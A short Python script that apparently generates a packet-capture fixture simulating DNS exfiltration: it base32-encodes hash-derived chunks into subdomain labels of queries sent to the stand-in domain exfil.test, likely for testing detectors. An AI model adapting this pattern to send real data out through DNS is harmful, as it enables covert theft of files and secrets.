# SPDX-License-Identifier: BSD-3-Clause
"""A file leaves in the labels of TXT queries."""

import base64
import hashlib

from pcaps.craft import Story

story = Story()
story.resolve("ok.test", "198.51.100.1")
for piece in range(30):
    data = base64.b32encode(hashlib.sha256(bytes([piece])).digest()).decode().rstrip("=")
    story.resolve(f"{data}.{piece}.t.exfil.test")
story.write()
